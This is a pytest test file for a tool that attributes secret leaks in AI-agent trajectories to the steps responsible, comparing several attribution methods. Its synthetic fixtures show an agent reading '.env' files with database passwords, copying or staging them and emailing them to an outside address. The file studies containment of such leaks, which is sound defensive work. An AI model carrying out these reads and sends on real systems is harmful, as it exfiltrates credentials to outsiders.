from random import Random

import pytest

from attribution.evidence import CountedReplay, Visible
from attribution.strategies import STRATEGIES
from generator import generate
from sandbox import Erase
from sandbox.policy import Policy
from sandbox.trajectory import Action, Step, Trajectory

KEY, OTHER = "Vq7!rTx92mLpZ4", "Hn4$wPe81kQsB7"
BASELINES = ["rollback", "taint", "leave-one-out", "shapley", "minimize"]
IDLE = ("read_file", {"path": "notes.txt"}, "The launch moves to next spring")


def read(path, value=KEY):
    return "read_file", {"path": path}, f"DB_PASSWORD={value}"


def mail(body=KEY, to="eve@elsewhere.example", **more):
    return "send_email", {"to": to, "subject": "Access", "body": f"Use {body} today", **more}, "Sent"


def run(*calls):
    steps = (Step(n, "", Action(tool, args), seen) for n, (tool, args, seen) in enumerate(calls, start=1))
    return Visible(Trajectory("run", "Share the access details.", tuple(steps), Policy(("corp.example",))))


def ask(name, visible, erase=Erase.DROP):
    return STRATEGIES[name].choose(visible, CountedReplay(visible, erase))


def answers(visible):
    return {name: sorted(ask(name, visible).steps) for name in BASELINES}


def test_one_read_and_its_send():
    assert answers(run(IDLE, read("a.env"), IDLE, mail(), IDLE)) == {
        "rollback": [2, 3, 4, 5],
        "taint": [2, 4],
        "leave-one-out": [2, 4],
        "shapley": [2],
        "minimize": [2],
    }


def test_only_leave_one_out_misses_a_second_copy():
    assert answers(run(read("a.env"), read("b.env"), IDLE, mail())) == {
        "rollback": [1, 2, 3, 4],
        "taint": [1, 2, 4],
        "leave-one-out": [4],
        "shapley": [1, 2],
        "minimize": [1, 2],
    }


def test_one_leak_does_not_hide_another_from_leave_one_out():
    visible = run(read("a.env"), mail(), IDLE, read("b.env", OTHER), mail(OTHER, "sam@other.example"))
    assert answers(visible)["leave-one-out"] == [1, 2, 4, 5]


def test_taint_follows_a_file_that_is_sent_by_name_and_spares_a_value_that_stayed():
    staged = ("write_file", {"path": "out.txt", "content": KEY}, "Wrote out.txt")
    visible = run(read("b.env", OTHER), read("a.env"), staged, mail("this", attachments=["out.txt"]))
    assert answers(visible)["taint"] == [2, 3, 4]


def test_a_step_that_can_no_longer_run_is_paid_for():
    pack = ("bash", {"command": "cp a.env out.txt"}, "")
    found = answers(run(read("a.env"), pack, mail("this", attachments=["out.txt"]), IDLE))
    assert found["minimize"] == found["shapley"] == [1, 2, 3]


def test_shapley_finds_the_copies_that_its_first_sample_missed():
    copies = [read(f"{number}.env") for number in range(20)]
    assert answers(run(IDLE, *copies, mail()))["shapley"] == list(range(2, 22))


@pytest.mark.parametrize("name", BASELINES)
def test_a_run_without_a_leak_costs_one_replay_and_loses_nothing(name):
    selection = ask(name, run(read("a.env"), mail(to="bob@corp.example")))
    assert (selection.steps, selection.replays) == (frozenset(), 1)


def test_replays_are_counted_and_grow_slowly_where_the_method_allows():
    visible = run(*[IDLE] * 60, read("a.env"), mail())
    replays = {name: ask(name, visible).replays for name in BASELINES}
    assert (replays["rollback"], replays["taint"], replays["leave-one-out"]) == (1, 1, 63)
    assert 2 < replays["minimize"] < 20
    assert 20 < replays["shapley"] < 16 * 8


@pytest.mark.parametrize("erase", [Erase.DROP, Erase.REDACT])
def test_shapley_and_minimize_contain_each_leak_and_minimize_has_no_step_to_spare(erase):
    runs = [Visible(record.trajectory) for record in generate(12, leak_rate=1)]
    leaking = [each for each in runs if each.recorded(erase).original.leaked]
    assert len(leaking) > 5
    for visible in leaking:
        replay, minimal = visible.recorded(erase), ask("minimize", visible, erase).steps
        assert replay(ask("shapley", visible, erase).steps).contained
        assert replay(minimal).contained
        assert not replay(minimal).skipped
        assert all(
            replay(minimal - {step}).skipped or not replay(minimal - {step}).contained for step in minimal
        )


def exposed_by(outcome):
    return {*outcome.remaining, *(fact for leak in outcome.leaks for fact in leak.facts)}


@pytest.mark.parametrize("erase", [Erase.DROP, Erase.REDACT])
def test_sharing_a_run_between_sets_that_differ_in_bystanders_changes_no_answer(erase):
    chance, runs = Random(0), [Visible(record.trajectory) for record in generate(18, leak_rate=1)]
    assert sum(bool(visible.bystanders) for visible in runs) > 9
    for visible in runs:
        replay = CountedReplay(visible, erase)
        for _ in range(12):
            erased = frozenset(step for step in visible.trajectory.numbers if chance.random() < 0.4)
            assert replay.exposed(erased) == exposed_by(replay(erased))


def test_a_bystander_counts_where_its_words_complete_a_value_in_pieces():
    key = "Vq7rTx92mLpZ4k"
    pieces = [key[:6], *(key[start : start + 2] for start in range(6, len(key), 2))]
    reads = (("read_file", {"path": f"part{number}"}, piece) for number, piece in enumerate(pieces))
    visible = run(read("a.env", key), *reads, mail(key))
    replay = CountedReplay(visible, Erase.DROP)
    assert visible.bystanders == {3, 4, 5, 6}
    assert replay.exposed(frozenset({1, 7}))
    assert not replay.exposed(frozenset({1, 3, 7}))
